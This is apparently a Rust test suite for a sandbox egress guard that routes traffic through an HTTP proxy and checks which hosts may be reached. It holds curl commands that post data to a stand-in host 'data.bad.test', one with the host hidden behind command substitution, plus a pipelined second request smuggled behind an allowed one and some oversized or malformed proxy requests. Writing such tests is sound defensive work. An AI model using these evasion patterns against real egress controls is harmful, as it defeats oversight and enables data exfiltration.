//! Behind `HTTPS_PROXY` and `HTTP_PROXY`.

use super::{GOOD, Lab};

const TALK: &str = r"
def talk(request):
    with socket.create_connection(('proxy.corp.test', 3128)) as s:
        s.sendall(request); s.shutdown(socket.SHUT_WR)
        return b' '.join(line.split()[1] for line in s.makefile('rb').read().replace(b'hello', b'').splitlines() if line.startswith(b'HTTP/')).decode()
";

fn behind_proxy(mut lab: Lab) -> Lab {
    lab.world.env.push((
        "http_proxy".into(),
        "http://ann:pw@proxy.corp.test:3128".into(),
    ));
    lab
}

#[test]
fn the_real_host_is_judged_and_the_proxy_needs_no_rule() {
    let script = "for tunnel in '' -p; do curl -s $tunnel -d sent http://$HOST:8080/ http://$HOST:8080/; done; true";
    for lab in Lab::on_each_kernel().map(behind_proxy) {
        assert_eq!(
            lab.finish(lab.start(&format!("HOST=api.good.test; {script}"), &GOOD))
                .stdout,
            "sent".repeat(4)
        );
        lab.world.assert_quiet();
        let refused = lab.finish(lab.start(
            &format!("HOST=$(echo data.bad.test); {script}"),
            &[&GOOD[..], &["--quiet"]].concat(),
        ));
        assert!(
            refused.stderr.contains("guard: denied: ") && !refused.stdout.contains("sent"),
            "{refused:?}"
        );
        assert!(!lab.seen().contains("bad.test"), "{}", lab.seen());
    }
}

#[test]
fn a_denial_reaches_the_client_and_its_stderr() {
    for lab in Lab::on_each_kernel().map(behind_proxy) {
        let outcome =
            lab.finish(lab.start("curl -sSpK <(echo url=data.bad.test:8080) 2>&1 | cat", &[]));
        assert!(
            outcome.stdout.contains("403")
                && outcome
                    .stdout
                    .contains("denied: connect to data.bad.test:8080"),
            "{outcome:?}"
        );
    }
}

#[test]
fn no_second_request_rides_on_an_allowed_one() {
    let (lab, script) = (
        behind_proxy(Lab::new()),
        r"
second = b'GET http://data.bad.test:8080/ HTTP/1.1\r\nHost: data.bad.test\r\n\r\n'
print(talk(b'GET http://api.good.test:8080/ HTTP/1.1\r\nHost: data.bad.test\r\n\r\n' + second), end=', ')
print(talk(b'CONNECT api.good.test:1 HTTP/1.1\r\nHost: x\r\n\r\n' + second))",
    );
    let script = format!("{TALK}{script}");
    assert_eq!(lab.native(&script), "200 200, 403 200");
    assert_eq!(
        lab.run(&script, &["--allow", "egress(api.good.test)"]),
        "200 403, 403 403"
    );
    assert!(!lab.seen().contains("bad.test"), "{}", lab.seen());
}

#[test]
fn malformed_and_oversized_requests_do_no_harm() {
    let (lab, script) = (
        behind_proxy(Lab::new()),
        r"
start = b'CONNECT api.good.test:8080 HTTP/1.1\r\n'
for request in b'\x16\3\1', b'x' * 2**20, start + b'A: b\r\n' * 2**16, b'CONNECT\r\n\r\n', start + b'\0\r\n\r\n', start + b'\r\n':
    print(talk(request), end=' ')",
    );
    assert_eq!(
        lab.run(&format!("{TALK}{script}"), &GOOD),
        "400 400 400 400 400 200"
    );
    assert_eq!(lab.seen().matches("proxy CONNECT").count(), 1);
}

const TUNNEL: &str = r"
def tunnel(port):
    s = socket.create_connection(('proxy.corp.test', 3128)); s.sendall(b'CONNECT api.good.test:%d HTTP/1.1\r\n\r\n' % port)
    assert s.recv(18, socket.MSG_WAITALL).endswith(b'\r\n\r\n'); return s
def abort(s): s.setsockopt(1, socket.SO_LINGER, struct.pack('ii', 1, 0)); s.close()
";
const ANY_PORT: [&str; 2] = ["--allow", "egress(api.good.test)"];

#[test]
fn a_reset_arrives_as_a_reset_and_an_end_as_an_end() {
    let script = format!("{TUNNEL}
s = tunnel(1002); s.send(b'x'); print(s.recv(4, socket.MSG_WAITALL), attempt(lambda: s.recv(1)))
s, data = tunnel(1003), os.urandom(30 << 20)
threading.Thread(target=lambda: (s.sendall(data), s.shutdown(socket.SHUT_WR))).start(); print(s.makefile('rb').read() == data)
abort(tunnel(1003))
while 'reset' not in open(os.environ['HOME'] + '/../lab/seen').read(): time.sleep(0.01)");
    for lab in Lab::on_each_kernel().map(behind_proxy) {
        assert_eq!(
            [lab.native(&script), lab.run(&script, &ANY_PORT)],
            ["b'part' ECONNRESET\nTrue"; 2]
        );
    }
}

#[test]
fn uploads_to_a_stalled_proxy_hold_no_threads_and_leave_nothing() {
    let script = format!("{TUNNEL}
def count(): return int(open(f'/proc/{{os.getppid()}}/stat').read().split()[19])
def relayed(): return sum(row.split()[2:4] == ['360200C0:0C38', '01'] for row in open('/proc/net/tcp'))
uploads = [tunnel(1001) for _ in range(40)]
for s in uploads:
    s.setsockopt(1, socket.SO_SNDBUF, 4096); s.settimeout(0.05); attempt(lambda: s.sendall(bytes(16 << 20)))
print(relayed())
while count() > 20: time.sleep(0.05)
for s in uploads[:20]: abort(s)
for s in uploads[20:]: s.close()
while relayed(): time.sleep(0.05)");
    assert_eq!(behind_proxy(Lab::new()).run(&script, &ANY_PORT), "40");
}

#[test]
fn the_next_address_of_the_proxy_is_tried() {
    let mut lab = Lab::new();
    lab.world.env.push((
        "http_proxy".into(),
        "http://second-proxy.corp.test:3128".into(),
    ));
    assert_eq!(
        lab.finish(lab.start("curl -s http://api.good.test:8080/", &GOOD))
            .stdout,
        "hello"
    );
}
